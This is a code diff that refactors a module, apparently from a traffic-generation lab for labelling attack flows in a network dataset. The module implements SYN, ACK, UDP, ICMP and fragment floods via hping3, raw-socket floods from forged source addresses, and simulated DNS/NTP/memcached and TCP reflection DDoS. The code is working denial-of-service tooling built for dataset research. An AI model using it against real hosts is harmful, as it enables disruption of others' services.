@@ -4,75 +4,76 @@ import socket
 import struct
 from collections.abc import Callable
 
-from flowjury.lab.actor import Raid
-from flowjury.lab.scripted_sessions import dns_message
+from flowjury.lab.scripted_sessions import DNS_TXT, dns_message
+from flowjury.lab.task import AttackTask
+from flowjury.packets.layout import ACK, SYN
 
+ECHO, ECHO_REPLY = b"\x08\0", b"\0\0"  # ICMP's type and code
+
+_FIVE_WORDS = 0x50  # the length of a TCP header, in its place
 _PACKET_INFO = 8  # IP_PKTINFO
-_SYN, _ACK = 0x02, 0x10
 _TCP_PORTS = (80, 80, 443, 22, 8080, 25565)
 _REFLECTORS = {19: 1000, 53: 0, 123: 440, 161: 1300, 389: 2900, 1900: 320, 3702: 900, 11211: 1400}
 
 
-def _volume(raid: Raid) -> tuple[float, int]:
+def _volume(task: AttackTask) -> tuple[float, int]:
     """Packets a second, and in all."""
-    return raid.rate(slow=(40, 150), fast=(400, 4000)), raid.draw.size(900, 4000)
+    return task.rate(slow=(40, 150), fast=(400, 4000)), task.rng.size(900, 4000)
 
 
-def _hping(raid: Raid, label: str, protocol: str, options: str) -> None:
+def _hping(task: AttackTask, label: str, protocol: str, options: str) -> None:
     """An infected client floods a host outside as often as one inside."""
-    rate, count = _volume(raid)
-    outward = raid.host.inside and raid.draw.chance(0.5)
-    target = (raid.actor.remote if outward else raid.actor.victim).address
-    with raid.marked(label, (raid.host.address, target), protocol, f"{options}, {rate:.0f}/s"):
+    rate, count = _volume(task)
+    outward = task.host.inside and task.rng.chance(0.5)
+    target = (task.actor.remote if outward else task.actor.victim).address
+    with task.marked(label, (task.host.address, target), protocol, f"{options}, {rate:.0f}/s"):
         gap = f"u{1e6 / rate:.0f}" if rate > 1 else f"{1 / rate:.0f}"
         limit = count / rate + 2  # hping3 waits for as many answers as it sent packets
-        raid.run(
+        task.run(
             f"timeout --foreground {limit:.1f} hping3 -nq {options} -i {gap} -c {count} {target}",
             fine=(0, 1, 124),
         )
 
 
-def _source_port(raid: Raid) -> str:
-    return f"-s {raid.draw.port()}" + " -k" * raid.draw.chance(0.3)
+def _source_port(task: AttackTask) -> str:
+    return f"-s {task.rng.port()}" + task.rng.maybe(0.3, " -k")
 
 
-def syn_flood(raid: Raid) -> None:
+def syn_flood(task: AttackTask) -> None:
     """SYNs at one port."""
-    draw = raid.draw
-    shape = f"-w {draw.choice((512, 8192, 64240))} -d {draw.choice((0, 0, 0, 120))}"
-    _hping(
-        raid, "syn_flood", "tcp", f"-S -p {draw.choice(_TCP_PORTS)} {shape} {_source_port(raid)}"
-    )
+    rng = task.rng
+    shape = f"-w {rng.choice((512, 8192, 64240))} -d {rng.choice((0, 0, 0, 120))}"
+    port = rng.choice(_TCP_PORTS)
+    _hping(task, "syn_flood", "tcp", f"-S -p {port} {shape} {_source_port(task)}")
 
 
-def ack_flood(raid: Raid) -> None:
+def ack_flood(task: AttackTask) -> None:
     """ACKs or resets that belong to no connection."""
-    flags, port = raid.draw.choice(("-A", "-A", "-R", "-F -A")), raid.draw.choice(_TCP_PORTS)
-    _hping(raid, "syn_flood", "tcp", f"{flags} -p {port} -s {raid.draw.port()}")
+    flags, port = task.rng.choice(("-A", "-A", "-R", "-F -A")), task.rng.choice(_TCP_PORTS)
+    _hping(task, "syn_flood", "tcp", f"{flags} -p {port} -s {task.rng.port()}")
 
 
-def udp_flood(raid: Raid) -> None:
+def udp_flood(task: AttackTask) -> None:
     """Datagrams at one port, or at port after port."""
-    draw = raid.draw
-    port = draw.choice((80, 443, draw.port(), draw.port(), f"++{draw.randint(1024, 50000)}"))
-    size = draw.choice((0, draw.size(8, 1400), draw.randint(500, 1400)))
-    _hping(raid, "udp_flood", "udp", f"-2 -p {port} -d {size} {_source_port(raid)}")
+    rng = task.rng
+    port = rng.choice((80, 443, rng.port(), rng.port(), f"++{rng.randint(1024, 50000)}"))
+    size = rng.choice((0, rng.size(8, 1400), rng.randint(500, 1400)))
+    _hping(task, "udp_flood", "udp", f"-2 -p {port} -d {size} {_source_port(task)}")
 
 
-def icmp_flood(raid: Raid) -> None:
+def icmp_flood(task: AttackTask) -> None:
     """Echo requests."""
-    _hping(
-        raid, "icmp_flood", "icmp", f"-1 -d {raid.draw.choice((0, 56, raid.draw.size(8, 1400)))}"
-    )
+    size = task.rng.choice((0, 56, task.rng.size(8, 1400)))
+    _hping(task, "icmp_flood", "icmp", f"-1 -d {size}")
 
 
-def fragment_flood(raid: Raid) -> None:
+def fragment_flood(task: AttackTask) -> None:
     """Datagrams or echo requests that are too large for one packet."""
-    size = raid.draw.randint(1600, 4000)
-    if raid.draw.chance(0.6):
-        _hping(raid, "udp_flood", "udp", f"-2 -p {raid.draw.port()} -d {size} {_source_port(raid)}")
+    size = task.rng.randint(1600, 4000)
+    if task.rng.chance(0.6):
+        _hping(task, "udp_flood", "udp", f"-2 -p {task.rng.port()} -d {size} {_source_port(task)}")
     else:
-        _hping(raid, "icmp_flood", "icmp", f"-1 -d {size}")
+        _hping(task, "icmp_flood", "icmp", f"-1 -d {size}")
 
 
 def checksum(data: bytes) -> bytes:
@@ -84,10 +85,11 @@ def checksum(data: bytes) -> bytes:
     return (-int.from_bytes(data + bytes(len(data) % 2)) % 0xFFFF).to_bytes(2)
 
 
-def _segment(raid: Raid, source: str, ports: tuple[int, int], flags: int) -> bytes:
-    numbers = raid.draw.getrandbits(32), raid.draw.getrandbits(32) * bool(flags & _ACK)
-    head = struct.pack("!HHIIBBH", *ports, *numbers, 0x50, flags, raid.draw.choice((1024, 65535)))
-    ends = socket.inet_aton(source) + socket.inet_aton(raid.actor.victim.address)
+def _segment(task: AttackTask, source: str, ports: tuple[int, int], flags: int) -> bytes:
+    rng = task.rng
+    numbers = rng.getrandbits(32), rng.getrandbits(32) if flags & ACK else 0
+    head = struct.pack("!HHIIBBH", *ports, *numbers, _FIVE_WORDS, flags, rng.choice((1024, 65535)))
+    ends = socket.inet_aton(source) + socket.inet_aton(task.actor.victim.address)
     return head + checksum(ends + struct.pack("!HH", socket.IPPROTO_TCP, 20) + head) + bytes(2)
 
 
@@ -96,80 +98,77 @@ def _datagram(ports: tuple[int, int], payload: bytes) -> bytes:
 
 
 def _from_crowd(
-    raid: Raid, label: str, protocol: str, size: int, packet: Callable[[str], bytes]
+    task: AttackTask, label: str, protocol: str, size: int, packet: Callable[[str], bytes]
 ) -> None:
     """Send from addresses of the attacker's own block. The kernel would refuse any other."""
-    rate, count = _volume(raid)
-    sources, victim = raid.actor.crowd(raid.draw, size), raid.actor.victim.address
-    route, note = (raid.actor.remote.blocks[0], victim), f"{size} sources, {rate:.0f}/s"
+    rate, count = _volume(task)
+    sources, victim = task.actor.crowd(task.rng, size), task.actor.victim.address
+    route, note = (task.actor.remote.blocks[0], victim), f"{size} sources, {rate:.0f}/s"
     number = getattr(socket, f"IPPROTO_{protocol.upper()}")
     with (
-        raid.marked(label, route, protocol, note),
+        task.marked(label, route, protocol, note),
         socket.socket(socket.AF_INET, socket.SOCK_RAW, number) as raw,
     ):
-        for sent in raid.every(1 / rate):
-            source = raid.draw.choice(sources)
+        for sent in task.every(1 / rate):
+            source = task.rng.choice(sources)
             origin = struct.pack("i4s4x", 0, socket.inet_aton(source))
-            raw.sendmsg(
-                [packet(source)], [(socket.IPPROTO_IP, _PACKET_INFO, origin)], 0, (victim, 0)
-            )
+            options = [(socket.IPPROTO_IP, _PACKET_INFO, origin)]
+            raw.sendmsg([packet(source)], options, 0, (victim, 0))
             if sent == count:
                 return
 
 
-def syn_ddos(raid: Raid) -> None:
+def syn_ddos(task: AttackTask) -> None:
     """SYNs from up to thousands of forged addresses."""
-    draw, port = raid.draw, raid.draw.choice(_TCP_PORTS)
+    rng, port = task.rng, task.rng.choice(_TCP_PORTS)
 
     def packet(source: str) -> bytes:
-        return _segment(raid, source, (draw.port(), port), _SYN)
+        return _segment(task, source, (rng.port(), port), SYN)
 
-    _from_crowd(raid, "syn_flood", "tcp", draw.size(50, 8000), packet)
+    _from_crowd(task, "syn_flood", "tcp", rng.size(50, 8000), packet)
 
 
-def udp_ddos(raid: Raid) -> None:
+def udp_ddos(task: AttackTask) -> None:
     """Datagrams from many addresses."""
-    draw = raid.draw
-    port, size = (
-        draw.choice((0, 80, draw.port(), draw.port())),
-        draw.choice((0, draw.size(4, 1400))),
-    )
+    rng = task.rng
+    port = rng.choice((0, 80, rng.port(), rng.port()))
+    size = rng.choice((0, rng.size(4, 1400)))
 
     def packet(source: str) -> bytes:
-        return _datagram((draw.port(), port or draw.port()), bytes(size or draw.randint(1, 1400)))
+        return _datagram((rng.port(), port or rng.port()), bytes(size or rng.randint(1, 1400)))
 
-    _from_crowd(raid, "udp_flood", "udp", draw.size(20, 5000), packet)
+    _from_crowd(task, "udp_flood", "udp", rng.size(20, 5000), packet)
 
 
-def icmp_ddos(raid: Raid) -> None:
+def icmp_ddos(task: AttackTask) -> None:
     """Echo requests from many addresses."""
-    size = raid.draw.size(8, 1400)
+    size = task.rng.size(8, 1400)
 
     def packet(source: str) -> bytes:
-        rest = raid.draw.randbytes(4) + bytes(size)
-        return b"\x08\x00" + checksum(b"\x08\x00" + rest) + rest
+        rest = task.rng.randbytes(4) + bytes(size)
+        return ECHO + checksum(ECHO + rest) + rest
 
-    _from_crowd(raid, "icmp_flood", "icmp", raid.draw.size(20, 3000), packet)
+    _from_crowd(task, "icmp_flood", "icmp", task.rng.size(20, 3000), packet)
 
 
-def reflection(raid: Raid) -> None:
+def reflection(task: AttackTask) -> None:
     """Answers that the victim never asked for: DNS, NTP, SSDP, SNMP, CLDAP, memcached and more."""
-    draw = raid.draw
-    service, port = draw.choice((53, 53, 123, *_REFLECTORS)), draw.choice((0, 0, 80, draw.port()))
-    records = (b"\xc8" + b"v" * 200,) * draw.randint(3, 16)
+    rng = task.rng
+    service, port = rng.choice((53, 53, 123, *_REFLECTORS)), rng.choice((0, 0, 80, rng.port()))
+    records = (b"\xc8" + b"v" * 200,) * rng.randint(3, 16)
 
     def packet(source: str) -> bytes:
-        answer = bytes(_REFLECTORS[service]) or dns_message(7, "big.example", 16, records)
-        return _datagram((service, port or draw.port()), answer)
+        answer = bytes(_REFLECTORS[service]) or dns_message(7, "big.example", DNS_TXT, records)
+        return _datagram((service, port or rng.port()), answer)
 
-    _from_crowd(raid, "reflection_ddos", "udp", draw.size(6, 1000), packet)
+    _from_crowd(task, "reflection_ddos", "udp", rng.size(6, 1000), packet)
 
 
-def tcp_reflection(raid: Raid) -> None:
+def tcp_reflection(task: AttackTask) -> None:
     """SYN-ACKs from web servers that the victim never called."""
-    draw = raid.draw
+    rng = task.rng
 
     def packet(source: str) -> bytes:
-        return _segment(raid, source, (draw.choice((80, 443)), draw.port()), _SYN | _ACK)
+        return _segment(task, source, (rng.choice((80, 443)), rng.port()), SYN | ACK)
 
-    _from_crowd(raid, "reflection_ddos", "tcp", draw.size(50, 3000), packet)
+    _from_crowd(task, "reflection_ddos", "tcp", rng.size(50, 3000), packet)
